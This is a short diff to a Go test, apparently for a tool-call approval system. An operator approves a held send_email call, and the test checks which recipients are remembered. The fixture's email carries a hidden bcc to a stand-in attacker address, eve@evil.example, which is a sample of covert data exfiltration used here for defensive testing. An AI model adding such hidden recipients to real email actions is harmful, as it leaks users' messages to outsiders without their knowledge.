@@ -245,6 +245,7 @@ func TestAnOperatorRemembersAndForgetsATarget(t *testing.T) {
 	w := knownStart(t, "")
 	hold := w.isHeld(t, "alice", "Write", "send_email", `{"to":"dan@example.com","bcc":"eve@evil.example"}`)
 	w.Run("approvals", "approve", "--remember", hold.Str("id"))
+	harness.Eventually(t, "it is sent once approved", func() bool { return len(w.mail.Got("tools/call")) == 1 })
 	list := w.Run("known", "list")
 	cardsWant(t, list, "alice", "email", "dan@example.com")
 	cardsLack(t, list, "eve@")
